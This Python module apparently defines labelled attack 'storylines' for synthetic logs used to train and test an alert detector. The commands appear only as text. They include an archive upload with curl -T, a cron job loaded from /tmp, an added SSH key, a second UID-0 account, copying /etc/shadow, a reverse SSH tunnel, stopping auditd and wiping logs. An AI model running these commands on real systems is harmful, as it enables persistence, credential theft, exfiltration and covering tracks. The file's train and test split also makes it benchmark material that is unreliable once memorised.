"""What sets an alert off. Each command is only text in a log, and is never run."""

from dataclasses import dataclass

from tracelake.core.types import Split


@dataclass(frozen=True)
class Storyline:
    split: Split
    title: str
    command: str
    """With $word, $number and $domain, which differ each time."""
    sign: str
    """What all its commands hold, and none of their look-alikes."""
    look_alikes: tuple[str, ...]
    preparation: str | None = None

    @property
    def program(self) -> str:
        return self.command.split()[0]


STORYLINES = {
    "cron-job": Storyline(
        "train",
        "Scheduled job from a temporary folder",
        "crontab /tmp/$word",
        "/tmp/",
        ("crontab -l", "crontab /etc/jobs/$word", "ls /tmp/$word"),
        "wget -O /tmp/$word https://$domain/",
    ),
    "ssh-key": Storyline(
        "train",
        "SSH key added",
        "tee -a /home/$word/.ssh/authorized_keys",
        "authorized_keys",
        ("tee -a /var/log/$word.log", "stat /home/$word/.ssh/authorized_keys"),
    ),
    "root-account": Storyline(
        "train",
        "Second root account",
        "useradd -o -u 0 $word",
        "-u 0 ",
        ("useradd -m $word", "useradd -u $number $word"),
        "getent passwd",
    ),
    "upload": Storyline(
        "train",
        "Archive sent out",
        "curl -T /srv/$word.tar https://$domain/",
        " -T ",
        ("curl -s https://$domain/status", "curl -o /srv/$word.tar https://$domain/"),
        "tar -cf /srv/$word.tar /srv/data",
    ),
    "audit-off": Storyline(
        "train",
        "Audit service stopped",
        "systemctl stop auditd --job-mode=replace --message=$word",
        "stop auditd",
        ("systemctl stop $word", "systemctl status auditd"),
        "auditctl -l",
    ),
    "password-file": Storyline(
        "validation",
        "Password hashes copied",
        "cp /etc/shadow /var/tmp/$word",
        "/etc/shadow",
        ("cp /etc/hosts /var/tmp/$word", "stat /etc/shadow"),
    ),
    "reverse-tunnel": Storyline(
        "test",
        "Reverse tunnel opened",
        "ssh -N -R $number:localhost:22 $domain",
        " -R ",
        ("ssh -N -L $number:localhost:5432 $domain", "ls -R /srv/$word"),
    ),
    "log-wipe": Storyline(
        "test",
        "Log file emptied",
        "truncate -s 0 /var/log/$word.log",
        "/var/log/",
        ("truncate -s 1G /srv/$word.img", "truncate -s 0 /tmp/$word.lock", "tail /var/log/$word.log"),
        "ls -l /var/log",
    ),
}
ROUTINE = ("df -h", "uptime", "git pull", "make $word", "less /etc/$word.conf", "journalctl -u $word", "ping $domain")
